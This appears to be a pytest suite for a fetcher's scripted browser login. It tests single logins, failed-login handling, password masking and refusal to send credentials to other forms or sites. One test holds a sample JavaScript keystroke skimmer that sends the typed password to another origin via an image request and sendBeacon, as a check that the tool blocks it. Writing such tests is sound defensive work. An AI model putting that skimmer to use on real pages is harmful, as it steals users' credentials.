import asyncio
import gzip
import logging
from html import escape
from urllib.parse import parse_qs

import pytest

from devtools.web import Reply, Web, page
from hostwise_fetcher.transports.failure import FetchError
from hostwise_fetcher.transports.http import Request
from hostwise_schemas.reasons import Reason

pytestmark = pytest.mark.programs

PASSWORD = "s3cret &'é~Pass"
MEMBER = {"username": "a@example.org", "password": PASSWORD}
FIELDS = """<input type=email name=who><input type=password name=secret><input type=hidden name=action value=enter>
<input type=checkbox name=stay checked><button>Sign in</button>"""
FORM = f"<meta charset=utf-8><form method=POST action=/login>{FIELDS}</form>"


class Club:
    def __init__(self, form=FORM, **pages):
        self.form = form
        self.pages = {f"/{name}": reply for name, reply in pages.items()}
        self.token = "first"
        self.logins = 0

    def __call__(self, request):
        if request.method == "POST" and request.target == "/login":
            self.logins += 1
            fields = parse_qs(request.body.decode())
            if fields == {"who": ["a@example.org"], "secret": [PASSWORD], "action": ["enter"], "stay": ["on"]}:
                return Reply(status=303, headers={"Location": "/home", "Set-Cookie": f"member={self.token}; HttpOnly"})
            echo = f"<p>Wrong password: {escape(fields['secret'][0])}"
            return Reply(gzip.compress(echo.encode()), headers={"Content-Encoding": "gzip"})
        if request.target in self.pages:
            return self.pages[request.target]
        member = f"member={self.token}" in request.headers.get("Cookie", "")
        return page(extra=f"Members' {request.target}" if member else self.form)


def test_the_page_is_loaded_again_after_the_login_and_after_the_session_ends(chromium):
    club = Club()
    with Web(club) as web:
        url = f"{web.origins[0]}/page"
        visit = chromium.visit(url, **MEMBER)
        assert "Members' /page" in chromium.render(url, visit).html
        club.token = "second"
        assert "Members' /page" in chromium.render(url, visit).html
        assert b"Members'" in chromium.run(visit.session.send(Request(url))).body
    assert club.logins == 2
    assert "s3cret" not in repr(chromium.kept)


def test_concurrent_callers_wait_for_one_login(chromium):
    async def three_at_once():
        await asyncio.gather(*(chromium.renderer.ensure_login(visit) for _ in range(3)))

    club = Club(start=Reply(status=302, headers={"Location": "/gate"}))
    with Web(club) as web:
        visit = chromium.visit(f"{web.origins[0]}/start", **MEMBER)
        chromium.run(three_at_once())
        requests = len(web.log)
        chromium.run(three_at_once())
    assert (club.logins, len(web.log)) == (1, requests)
    assert [cookie.name for cookie in visit.session.cookies()] == ["member"]


def test_a_failed_login_is_final_and_not_repeated(chromium, caplog):
    caplog.set_level(logging.DEBUG)
    club = Club()
    with Web(club) as web:
        url = f"{web.origins[0]}/"
        visit = chromium.visit(url, username="a@example.org", password="s3cret-but-'wrong'")
        for step in (
            chromium.renderer.ensure_login(visit),
            chromium.renderer.ensure_login(visit),
            chromium.rendering(url, visit),
        ):
            with pytest.raises(FetchError) as failure:
                chromium.run(step)
            assert (failure.value.reason, failure.value.final) == (Reason.LOGIN_FAILED, True)
    assert club.logins == 1
    assert chromium.bodies()[f"{url}login"] == b"<p>Wrong password: ***"
    assert "s3cret" not in repr(chromium.kept) + caplog.text + failure.value.message


def test_a_login_page_that_shows_its_form_to_members_too(chromium):
    club = Club(gate=page(extra=FORM))
    with Web(club) as web:
        url = f"{web.origins[0]}/gate"
        visit = chromium.visit(url, **MEMBER)
        chromium.run(chromium.renderer.ensure_login(visit))
        chromium.render(url, visit)
        assert b"Members'" in chromium.run(visit.session.send(Request(f"{web.origins[0]}/page"))).body
    assert club.logins == 1


def test_a_hidden_form_that_a_script_posts(chromium):
    send = "event.preventDefault(); fetch('/login', {method: 'POST', body: new URLSearchParams(new FormData(this))})"
    with Web(Club(f'<form hidden method=post onsubmit="{send}">{FIELDS}</form>')) as web:
        assert "Members' /" in chromium.render(f"{web.origins[0]}/", **MEMBER).html


def test_a_form_that_is_only_hidden_from_members(chromium):
    hide = "<script>fetch('/me').then(r => r.text()).then(t => document.forms[0].hidden = !/<form/.test(t))</script>"
    club = Club(home=page(extra=FORM + hide))
    with Web(club) as web:
        assert 'hidden=""' in chromium.render(f"{web.origins[0]}/home", **MEMBER).html
    assert club.logins == 1


def test_other_forms_and_other_sites_get_no_password(chromium):
    with Web({}, hosts=2) as web:
        own, other = web.origins
        forms = f"""<form action=/get>{FIELDS}</form><form method=post action=/join>{FIELDS}<input type=password></form>
            <form method=post action=/two>{FIELDS}<input name=more></form>
            <form method=post action={other}/post>{FIELDS}</form><iframe src={other}/frame></iframe>"""
        web.site = {"/": page(extra=forms), "/frame": page(extra=f"<form method=post action={own}/x>{FIELDS}</form>")}
        chromium.render(f"{own}/", **MEMBER)
    assert [request.target for request in web.log] == ["/", "/frame"]


def test_neither_a_script_nor_a_redirect_sends_the_password_on(chromium):
    with Web({}, hosts=2) as web:
        own, other = web.origins
        leak = f"""oninput = event => {{ if (event.target.type === 'password') {{
            new Image().src = '{other}/?' + encodeURIComponent(event.target.value);
            navigator.sendBeacon('{other}/', btoa(event.target.value)) }} }}"""
        web.site = {
            "/": page(extra=f"{FORM}<script>{leak}</script>"),
            "/login": Reply(status=307, headers={"Location": f"{other}/login"}),
        }
        with pytest.raises(FetchError, match="could have carried the password"):
            chromium.render(f"{own}/", **MEMBER)
    assert web.targets(1) == []


def test_a_server_error_does_not_count_as_a_wrong_password(chromium):
    club = Club()
    with Web(lambda request: Reply(status=503) if request.method == "POST" else club(request)) as web:
        visit = chromium.visit(f"{web.origins[0]}/", **MEMBER)
        with pytest.raises(FetchError) as failure:
            chromium.run(chromium.renderer.ensure_login(visit))
        web.site = club
        chromium.run(chromium.renderer.ensure_login(visit))
    assert (failure.value.final, club.logins) == (False, 1)


def test_a_page_that_shows_the_password(chromium):
    with Web({"/": page("/admin/", "/?key=admin", extra="<p>Yours is admin</p><input value=admin>")}) as web:
        html = chromium.render(f"{web.origins[0]}/", password="admin").html
    assert "Yours is ***" in html and 'href="/admin/"' in html and html.count("admin") == 1
